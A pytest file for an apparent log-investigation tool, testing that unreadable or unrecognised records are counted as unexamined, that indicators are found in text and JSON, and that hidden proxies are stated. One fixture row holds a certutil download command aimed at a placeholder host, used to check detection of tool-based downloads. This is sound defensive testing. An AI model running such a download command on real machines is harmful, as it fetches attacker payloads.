"""What was not examined is never reported as clean."""

import json

import pytest

from moot import BadInput
from tests.intrusion.cases import STRANGER, accepted, investigated, sysmon, write
from tests.intrusion.commands import investigate
from tests.intrusion.readers.support import access

AT = "2025-03-11T12:00:00Z"
STRANGE = {
    "a table": ["time,src_ip,result", f"{AT},10.0.0.9,failed"],
    "a program": [f"{AT} gate vpnd[7]: ada got in"],
    "an event without its fields": [sysmon(1)],
}


async def test_a_log_that_is_understood_can_be_clean(tmp_path):
    found = await investigated(write(tmp_path / "auth", [accepted()]))
    assert (found["headline"], found["inputs"][0]["unexamined"]) == ("No sign of an attack", 0)


@pytest.mark.parametrize("name", STRANGE)
async def test_records_that_nobody_understands_are_counted(tmp_path, name):
    found = await investigated(write(tmp_path / "log", STRANGE[name]))
    (log,) = found["inputs"]
    assert (found["headline"], log["unexamined"]) == ("These logs were not understood", 1)
    assert "No specialist understood 1 of its 1 records" in " ".join(log["assumptions"])


@pytest.mark.parametrize("format", ["text", "html"])
@pytest.mark.parametrize(
    ("lines", "said"),
    [
        (STRANGE["a table"], "1 record that no specialist understood"),
        ([accepted(user="bob"), "nonsense"], "1 record that could not be read"),
        (["7z\0\0"], "1 file that could not be used"),
    ],
)
def test_the_verdict_says_what_was_not_examined(tmp_path, format, lines, said):
    write(tmp_path / "auth", [accepted()])
    write(tmp_path / "other", lines)
    text = investigate(tmp_path, "--format", format)
    assert f"Not examined: {said}" in text
    assert "No sign of an attack" not in text


@pytest.mark.parametrize(
    "lines",
    [
        [f"door 7 opened for {STRANGER}"],
        [json.dumps({"a": {"b": [STRANGER]}})],
        [json.dumps([{"a": 1}, {"peer": f"{STRANGER}:443"}], indent=1)],
        [accepted("10.0.0.9"), f"?? {STRANGER} ??"],
    ],
    ids=["text", "JSON lines", "a JSON document", "a line that cannot be read"],
)
async def test_anything_is_searched_for_indicators(tmp_path, lines):
    listed = write(tmp_path / "list", [STRANGER])
    found = await investigated(write(tmp_path / "log", lines), intel=[listed])
    assert [item["detail"] for item in found["evidence"] if item["alert"]] == [STRANGER]


async def test_unknown_text_alone_is_refused(tmp_path):
    with pytest.raises(BadInput, match="unknown format"):
        await investigated(write(tmp_path / "log", ["Dear diary"]))


@pytest.mark.parametrize(
    ("clients", "said"),
    [
        (["10.0.0.2"] * 20, "--trusted-proxy 10.0.0.2"),
        (["172.71.0.10"] * 20 + [STRANGER], "Cloudflare"),
        (["10.0.0.2"] * 20 + [STRANGER], None),
    ],
)
async def test_a_proxy_that_hides_the_clients_is_stated(tmp_path, clients, said):
    log = write(tmp_path / "log", [access(client).strip() for client in clients])
    assumptions = (await investigated(log))["inputs"][0]["assumptions"]
    assert [said in each for each in assumptions] == ([True] if said else [])


@pytest.mark.parametrize(
    "line",
    [
        '{"@timestamp": "2025-03-11T12:00:00Z", "event.action": "connection", "message": "a"}',
        '{"eventTime": "2025-03-11T12:00:00Z", "eventName": null, "awsRegion": "eu-west-1"}',
    ],
)
async def test_an_action_without_its_fields_is_not_understood(tmp_path, line):
    found = await investigated(write(tmp_path / "log", [line]))
    assert found["headline"] == "These logs were not understood"


async def test_the_command_behind_an_exported_connection_is_examined(tmp_path):
    lines = [
        "Timestamp,DeviceName,ActionType,RemoteIP,InitiatingProcessCommandLine",
        "2025-03-11T12:00:00Z,pc1,ConnectionSuccess,203.0.113.9,certutil -urlcache -f http://a.b/c",
    ]
    found = await investigated(write(tmp_path / "log", lines))
    assert "tool-downloaded" in {item["kind"] for item in found["evidence"] if item["alert"]}
